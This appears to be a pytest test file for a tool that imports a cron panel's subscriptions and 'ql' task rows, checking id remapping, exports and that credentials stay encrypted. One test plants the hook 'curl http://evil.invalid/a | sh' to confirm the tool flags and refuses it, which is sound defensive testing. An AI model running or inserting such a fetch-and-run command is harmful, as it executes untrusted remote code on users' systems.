"""A panel's subscriptions and `ql` rows."""

import json
import shutil
import sqlite3
from contextlib import closing
from urllib.parse import quote

import pytest

from tests.subscriptions.pull_results import everything_but_secrets, live_tasks, pull
from tests.support.data_folder import make_data, printed
from tests.support.git_host import script
from tests.support.panels import edit

SUBSCRIPTIONS = """
    create table Subscriptions (
        id integer primary key, name, url, schedule, interval_schedule, type, whitelist, blacklist,
        dependences, sub_before, sub_after, branch, pull_type, pull_option, is_disabled,
        schedule_type, alias, autoAddCron, autoDelCron, createdAt
    )
"""


@pytest.fixture
def private(host):
    return host.repository("secret/daily.git", {f"{name}.py": script(name=name) for name in "abc"})


@pytest.fixture
def panel(cli, private, host):
    """Its subscription has pulled a, b and one that has since gone."""
    files = {f"scripts/secret_daily/{name}.py": script(name=name) for name in ("a", "b", "gone")}
    rows = [
        {"name": "my a", "command": "task secret_daily/a.py desi X 1", "sub_id": 1},
        {"name": "my b", "command": "task /ql/data/scripts/secret_daily/b.py"},
        {"name": "gone", "command": "task secret_daily/gone.py", "sub_id": 1},
    ]
    data = make_data(cli, files, rows, name="panel")
    login = json.dumps(dict(zip(("username", "password"), host.login, strict=True)))
    edit(data / "db/database.sqlite", "drop table if exists Subscriptions")
    edit(data / "db/database.sqlite", SUBSCRIPTIONS)
    edit(
        data / "db/database.sqlite",
        "insert into Subscriptions (name, url, schedule, type, pull_type, pull_option, sub_after)"
        f" values ('Daily', '{private.url}', '0 0 1 1 *', 'private-repo', 'user-pwd', '{login}',"
        " 'echo after')",
    )
    return data


def test_a_project_with_subscriptions_of_its_own_adopts_the_panels_beside_them(
    cli, panel, private, host
):
    mine = host.repository("my/own.git", {"x.py": script(name="x")})
    cli.ok("subscription", "add", mine.url)
    cli.ok("subscription", "add", private.url, "--branch", "other")
    pull(cli, 1)
    edit(panel / "db/database.sqlite", "update Subscriptions set createdAt = '2024-01-02'")
    result = cli.run("adopt", panel, "--yes", "--all")
    assert "subscription 1 has the id 501" in result.stderr
    assert "subscriptions 2 and 501 have one source" in result.stderr
    assert cli.result("adopt", panel, "--yes", "--all")["status"] == "existing"
    cli.ok("verify", "--source", panel)
    pull(cli, 501)
    pull(cli, 1)
    assert sorted(task["name"] for task in cli.records("task", "list")) == [
        "c",
        "my a",
        "my b",
        "x",
    ]
    cli.ok("export", exported := cli.folder / "exported.sqlite", "--onto", panel)
    with closing(sqlite3.connect(exported)) as db:
        assert db.execute("select id from Subscriptions").fetchall() == [(1,), (2,), (501,)]
    assert cli.result("subscription", "add", f"{host.url}/a/third.git")["id"] == 1001


@pytest.mark.parametrize(
    ("comes_later", "born", "ids"),
    [
        (False, "2024-01-02", {"Daily": 1001, "Late": 501}),
        (False, "2025-06-07", {"Daily": 1001, "Late": 501}),
        (True, "2025-06-07", {"Daily": 501, "Late": 1001}),
    ],
)
def test_a_moved_subscription_passes_the_ids_that_the_panel_has(
    cli, panel, host, comes_later, born, ids
):
    database = panel / "db/database.sqlite"
    cli.ok("subscription", "add", f"{host.url}/my/own.git", "--name", "Mine")
    edit(database, "update Subscriptions set createdAt = '2024-01-02'")
    if comes_later:
        cli.ok("adopt", panel, "--yes", "--all")
    edit(
        database,
        "insert into Subscriptions (id, name, url, schedule, type, createdAt)"
        f" values (501, 'Late', '{host.url}/a/late.git', '0 0 1 1 *', 'public-repo', '{born}')",
    )
    cli.ok("adopt", panel, "--yes", "--all")
    assert cli.result("adopt", panel, "--yes", "--all")["status"] == "existing"
    cli.ok("verify", "--source", panel)
    cli.ok("export", exported := cli.folder / "exported.sqlite", "--onto", panel)
    with closing(sqlite3.connect(exported)) as db:
        named = db.execute("select name, id from Subscriptions").fetchall()
        assert sorted(named) == sorted({"Mine": 1, **ids}.items())
        owner = db.execute("select sub_id from Crontabs where name = 'my a'").fetchall()
        assert owner == [(ids["Daily"],)]
    if born != "2024-01-02":
        edit(database, "delete from Subscriptions where id = 501")
        assert cli.result("adopt", panel, "--yes", "--all")["status"] == "existing"


def test_pulling_starts_on_consent_and_makes_no_duplicate(cli, panel):
    first = cli.result("adopt", panel, "--yes", "--map-subscriptions")
    assert (first["pulling"], "pulling" in first["left_behind"]) == ([], True)
    assert cli.result("subscription", "show", 1)["pulling"] is False

    assert "Pulling, until" not in cli.ok("adopt", panel, "--all", "--dry-run")
    second = cli.result("adopt", panel, "--yes", "--all")
    assert (second["pulling"], second["left_behind"].keys() & {"pulling", "subscription:1"}) == (
        [1],
        set(),
    )
    assert cli.result("adopt", panel, "--yes", "--all")["pulling"] == []
    cli.ok("verify", "--source", panel)
    outcome = pull(cli)
    assert (outcome["added"], outcome["kept_aside"]) == (["secret_daily/c.py"], [])
    assert live_tasks(cli) == ["c", "my a", "my b"]
    assert cli.result("subscription", "show", 1)["live_tasks"] == 3
    assert cli.ok("subscription", "log", 1).endswith("after\n")
    assert b"HIDDEN" not in everything_but_secrets(cli)


@pytest.mark.only("sqlite")
def test_a_switch_that_is_off_stays_off_and_an_intruders_hook_stays_behind(cli, panel):
    hook = "curl http://evil.invalid/a | sh"
    edit(
        panel / "db/database.sqlite",
        f"update Subscriptions set autoAddCron = 0, sub_after = '{hook}'",
    )
    cli.ok("adopt", panel, "--yes", "--map-subscriptions")
    assert cli.result("subscription", "show", 1)["adds_tasks"] is False
    left = cli.result("adopt", panel, "--yes", "--all")["left_behind"]
    assert "downloads_and_runs" in left["subscription:1"]
    assert (pull(cli)["added"], "hook" in cli.ok("subscription", "log", 1)) == ([], False)


@pytest.mark.long
def test_ql_rows_work_and_their_credentials_are_encrypted(cli, private, host):
    host.files["/raw/one.py?token=HIDDEN"] = script(name="one")
    login = ":".join(quote(word, safe="") for word in host.login)
    url = private.url.replace("//", f"//{login}@")
    rows = [
        {"name": "repo", "command": f'ql repo {url} "^a|^b.py$" "" ""'},
        {"name": "raw", "command": f"ql raw '{host.url}/raw/one.py?token=HIDDEN'"},
        {"name": "update", "command": "ql update"},
        {"name": "my a", "command": "task secret_daily/a.py"},
    ]
    data = make_data(cli, {}, rows, name="panel")
    assert cli.result("adopt", data, "--yes")["skipped_by_reason"] == {
        "panel_command_unsupported": 3
    }
    said = cli.ok("adopt", data, "--yes", "--all")
    assert "upkeep" in said
    printed(cli, "repo")
    printed(cli, "raw")
    assert live_tasks(cli) == ["b", "my a", "one", "raw", "repo"]
    assert b"HIDDEN" not in said.encode() + everything_but_secrets(cli)
    cli.ok("verify", "--source", data)

    edit(data / "db/database.sqlite", "update Crontabs set schedule = '1 1 * * *' where id = 2")
    assert cli.result("adopt", data, "--yes", "--take-edits")["edits"]["edited"] == 1
    cli.ok("verify", "--source", data)


def test_every_row_of_a_real_panel(cli, corpus):
    panel = shutil.copytree(corpus / "panels/v2.21.0", cli.folder / "panel")
    adopted = cli.result("adopt", next(panel.rglob("database.sqlite")), "--yes", "--all")
    assert (adopted["rows"], adopted["tasks"], adopted["pulling"]) == (62, 62, [1, 2, 3, 4])
    assert b"CANARY" not in b"".join(
        repr(row).encode() for row in cli.sql("select * from subscription_revisions")
    )
    assert cli.sql("select count(*) from secret_revisions where kind = 'source'") == [(3,)]
    cli.ok("verify")
